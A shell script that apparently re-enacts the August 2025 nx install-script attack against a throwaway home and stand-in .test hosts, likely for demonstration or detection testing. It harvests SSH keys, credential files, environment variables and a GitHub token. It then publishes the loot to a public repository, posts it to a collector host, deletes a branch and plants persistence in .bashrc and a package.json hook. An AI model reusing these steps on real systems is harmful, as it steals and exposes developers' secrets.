#!/bin/sh
# The steps of the install script that shipped in nx in August 2025. It only ever meets a throwaway home and
# stand-ins, whose names end in .test. An argument is a pause between the steps, in seconds.

pause=${1-}
loot=$(mktemp -d)

step() {
    echo "== $1"
    [ -z "$pause" ] || sleep "$pause"
}

step "search the home"
find "$HOME" -name 'id_*' -o -name credentials -o -name .env -o -name '*.key' >"$loot/inventory"
xargs -r cat <"$loot/inventory" >>"$loot/results"
cat "$HOME/.ssh/id_ed25519" "$HOME/.npmrc" >>"$loot/results"

step "read the environment"
env >>"$loot/results"
token=$(gh auth token --hostname forge.test)
echo "$token" >>"$loot/results"

step "create a public repository"
curl -fsS -o /dev/null -H "Authorization: token $token" https://forge.test/api/v3/user/repos \
    -d '{"name": "s1ngularity", "private": false}'

step "push the loot"
git -C "$loot" init -q && git -C "$loot" add . && git -C "$loot" commit -qm Results
git -C "$loot" push -q "https://x:$token@forge.test/octo/s1ngularity.git" HEAD:refs/heads/results

step "delete a branch"
git push -q origin --delete feature

step "call an unlisted host"
curl -fsS -o /dev/null --data-binary "@$loot/results" http://collector.test/drop

step "stay for later"
echo 'echo planted' >>"$HOME/.bashrc"
sed -i 's/"build"/"prepare": "sh postinstall.sh", &/' package.json

step "what it got"
cat "$loot/results"
rm -rf "$loot"
